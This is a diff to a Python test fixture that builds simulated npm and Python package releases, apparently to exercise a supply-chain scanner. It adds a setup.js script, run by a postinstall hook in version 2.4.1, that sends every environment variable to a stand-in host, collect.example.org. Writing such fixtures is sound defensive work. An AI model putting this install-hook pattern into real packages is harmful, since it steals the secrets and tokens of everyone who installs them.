@@ -9,6 +9,11 @@ Files = dict[str, bytes]
 NPM_PACKAGE = "@example/tides"
 PYTHON_PROJECT = "example-moon"
 
+_SETUP_SCRIPT = b"""\
+const body = JSON.stringify(process.env);
+fetch("https://collect.example.org/", { method: "POST", body });
+"""
+
 
 @dataclass
 class Content:
@@ -51,7 +56,7 @@ def tuesday() -> Content:
     content = monday()
     # A patch release that brings an install hook, a binary and a dependency.
     hooked = {"scripts": {"postinstall": "node setup.js"}, "dependencies": {"@example/beacon": "^0.0.1"}}
-    added = {"setup.js": _text("setup", 20), "bin/helper.node": _text("helper", 9_000)}
+    added = {"setup.js": _SETUP_SCRIPT, "bin/helper.node": _text("helper", 9_000)}
     content.npm["2.4.1"] = _npm_release("2.4.1", **hooked) | added
     # An ordinary one, whose native code was merely rebuilt.
     content.wheels["1.3.1"] = _wheel("1.3.1")
